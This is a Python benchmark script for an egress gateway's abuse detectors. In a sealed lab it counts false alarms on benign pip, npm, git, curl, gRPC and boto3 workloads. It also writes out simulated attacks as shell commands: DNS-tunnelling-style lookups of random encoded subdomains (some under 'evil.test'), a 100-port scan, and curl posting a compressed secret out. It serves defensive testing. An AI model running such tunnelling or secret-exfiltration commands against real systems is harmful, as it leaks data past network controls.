"""Counts findings on benign workloads and simulated abuse: `python -m bench.false_alarms`.

Each workload has its own policy. Its first sessions train the traffic profile, and the rest are judged. Sizes
are drawn at random from a fixed seed, and every detector has its default settings.
"""

import base64
import itertools
import random
import subprocess
import sys
import tempfile
import time
from pathlib import Path

import typer

from bench.model import Failed
from outgate.audit.events import Kind
from outgate.audit.findings.settings import FindingSettings
from outgate.audit.findings.traffic_profile import PolicyProfile, TrafficProfileFile
from outgate.audit.findings.watcher import Watcher
from outgate.policy.address_guard import Guard
from outgate.policy.compiled import Policy
from outgate.sessions.session import Session
from tests.lab.gateway import OUTGATE
from tests.lab.lab import Lab
from tests.lab.seal import seal
from tests.lab.waiting import wait_for

_HOSTS = ["origin.test", "dual.test", "index.test", "npm.test", "git.test", "grpc.test", "*.cdn.test"]
_MIB = 1 << 20
_KEY = "lab_4Zq9Lm7Xw7Rv2Ke8Pd3Hs"
_GRPC = """
import grpc, sys
echo = grpc.secure_channel("grpc.test:443", grpc.ssl_channel_credentials()).unary_unary("/lab.Lab/Echo")
for _ in range(int(sys.argv[1])):
    echo(bytes(20_000), timeout=60)
"""
# Signed requests and presigned URLs, as AWS's own client makes them. The lab's origin takes any.
_S3 = """
import boto3, botocore.config, os, sys, urllib.request
for version in ("s3v4", "s3"):
    s3 = boto3.client(
        "s3", "us-east-1", endpoint_url="https://origin.test", aws_secret_access_key="made-up",
        aws_access_key_id="AKIA" + "Q3EG7RT2MZ4XK5PD",
        config=botocore.config.Config(signature_version=version, s3={"addressing_style": "path"}),
    )
    s3.put_object(Bucket="status", Key="200", Body=os.urandom(int(sys.argv[1])))
    urllib.request.urlopen(s3.generate_presigned_url("get_object", {"Bucket": "status", "Key": "200"}))
"""
_PIP = "-m pip install -q --disable-pip-version-check --no-cache-dir --target . lab-app"
_NPM = "npm install --no-update-notifier --cache .cache --registry=https://npm.test/ @lab/app"
_GIT = """git clone -q https://git.test/project.git . && git switch -qc b$$ &&
head -c {} /dev/urandom > noise && git add noise &&
git -c user.name=Lab -c user.email=lab@git.test commit -qm Noise && git push -q origin HEAD"""

chance = random.Random(1)


def _shell(script):
    return ["sh", "-c", script]


def _fetch(names):
    return _shell(f"curl -s {' '.join(f'http://{name}/' for name in names)}; true")


def _base32(size):
    return base64.b32encode(chance.randbytes(size)).decode().lower()


def _hex(size):
    return chance.randbytes(size).hex()


HONEST = {
    "pip": lambda: [sys.executable, *_PIP.split(), "--index-url=https://index.test/simple/"],
    "npm": lambda: _shell(f"echo {{}} > package.json && {_NPM}"),
    "git": lambda: _shell(_GIT.format(chance.randint(1000, 4 * _MIB))),
    "curl": lambda: ["curl", "-sf", f"https://origin.test/page[1-{chance.randint(5, 200)}]"],
    "grpc": lambda: [sys.executable, "-c", _GRPC, str(chance.randint(5, 200))],
    "boto3": lambda: [sys.executable, "-c", _S3, str(chance.randint(1000, _MIB))],
}
# What each should cause, and its command. All run under curl's policy.
MADE_UP = {
    "100 base32 names, denied": (
        "dns_tunnelling",
        lambda: _fetch(f"{_base32(35)}.evil.test" for _ in range(100)),
    ),
    "100 base32 names, allowed": (
        "dns_tunnelling",
        lambda: _fetch(f"{_base32(35)}.cdn.test" for _ in range(100)),
    ),
    "30 names of three hex labels": (
        "dns_tunnelling",
        lambda: _fetch(f"{_hex(30)}.{_hex(30)}.{_hex(30)}.cdn.test" for _ in range(30)),
    ),
    "200 names of 16 hex digits": (
        "dns_tunnelling",
        lambda: _fetch(f"{_hex(8)}.cdn.test" for _ in range(200)),
    ),
    "a scan of 100 ports": ("denial_burst", lambda: _fetch(f"origin.test:{2000 + n}" for n in range(100))),
    "a secret's value, compressed": (
        "secret_leak",
        lambda: _shell(f"(seq 999; echo {_KEY}) | gzip | curl -s --data-binary @- https://origin.test/"),
    ),
    "a new destination": ("drift", lambda: _fetch(["dual.test"])),
    "1,500 requests": ("drift", lambda: ["curl", "-sf", "https://origin.test/page[1-1500]"]),
    "an upload of 20 MiB": ("drift", lambda: _upload(20 * _MIB)),
    "an upload of 5 MiB": ("drift", lambda: _upload(5 * _MIB)),
}
COSTS = {
    "request": (Kind.REQUEST, [{"host": "origin.test", "port": 443, "method": "GET"}]),
    "DNS answer": (Kind.DNS, [{"host": "origin.test"}]),
    "DNS answer, new short name": (Kind.DNS, [{"host": f"n{n}.cdn.test"} for n in range(1000)]),
    "DNS answer, new long name": (
        Kind.DNS,
        [{"host": f"build-artifacts-{n}.storage.cdn.test"} for n in range(1000)],
    ),
}


def _upload(size):
    return _shell(f"head -c {size} /dev/zero | curl -sf --data-binary @- https://origin.test/")


def _session(gate, name, argv):
    policy = {"version": 1, "name": name, "allow": _HOSTS}
    made = gate.api("POST", "/v1/sessions", json={"policy": policy}).json()
    proxy = f"http://{made['id']}:{made['token']}@{gate.proxy}"
    variables = {name: proxy for name, value in gate.client_env.items() if value == gate.proxy_url}
    result = gate.run(*argv, env=variables, cwd=Path(tempfile.mkdtemp()))
    if result.returncode:
        raise Failed(f"{name} failed: {result.stderr}")
    gate.api("DELETE", f"/v1/sessions/{made['id']}")
    return made["id"]


def _nanoseconds(kind, events):
    """Return the CPU time that the detectors add to an allowed decision."""
    baseline, session = TrafficProfileFile(Path()), Session("s", Policy("p", ()), Guard())
    baseline.policies = {"p": PolicyProfile(5, 1, 1, frozenset({"origin.test:443"}))}
    passed, began = Watcher(FindingSettings(), baseline, print).passed, time.thread_time()
    for event in itertools.islice(itertools.cycle(events), 200_000):
        passed(kind, session, event, "id")
    return round((time.thread_time() - began) * 1e9 / 200_000)


def main(learned: int = 5, judged: int = 10):
    """Count findings in sealed namespaces, with this many sessions of each workload."""
    seal()
    lab = Lab()
    _ = lab.python_index, lab.npm_registry, lab.grpc_origin
    lab.git_origin.create("project.git")
    config = Path(tempfile.mkdtemp(), "config.yaml")  # so that the leak guard has a value to look for
    config.write_text("version: 1\nsecrets: {KEY: {env: LAB_KEY, hosts: [api.test]}}")
    gate = lab.gateway(None, "--config", config, env={"LAB_KEY": _KEY})
    try:
        ids = {name: [_session(gate, name, argv()) for _ in range(learned)] for name, argv in HONEST.items()}
        learn = [*OUTGATE, "audit", "baseline", f"--min-sessions={learned}", "--state-dir", gate.state_dir]
        subprocess.run(learn, check=True, stdout=sys.stderr)
        in_force = f"outgate_baseline_policies {len(HONEST)}.0"
        wait_for(lambda: in_force in gate.api("GET", "/metrics").text, lambda: "the baseline")
        for name, argv in HONEST.items():
            ids[name] += [_session(gate, name, argv()) for _ in range(judged)]
        made_up = {name: _session(gate, "curl", argv()) for name, (_, argv) in MADE_UP.items()}
    finally:
        gate.stop()
    events = gate.events()
    findings = [event for event in events if event["kind"] == "finding"]
    print("| workload | sessions | requests | findings |\n|---|---|---|---|")
    for name, sessions in ids.items():
        requests = sum(event["kind"] == "request" and event["session"] in sessions for event in events)
        found = sum(one["session"] in sessions for one in findings)
        print(f"| {name} | {len(sessions)} | {requests} | {found} |")
    print("\n| made up | should be | found |\n|---|---|---|")
    for name, id in made_up.items():
        wanted = MADE_UP[name][0]
        found = any((one["session"], one["finding"]) == (id, wanted) for one in findings)
        print(f"| {name} | `{wanted}` | {'yes' if found else 'no'} |")
    print("\n| allowed | CPU ns |\n|---|---|")
    for name, case in COSTS.items():
        print(f"| {name} | {_nanoseconds(*case)} |")


if __name__ == "__main__":
    typer.run(main)
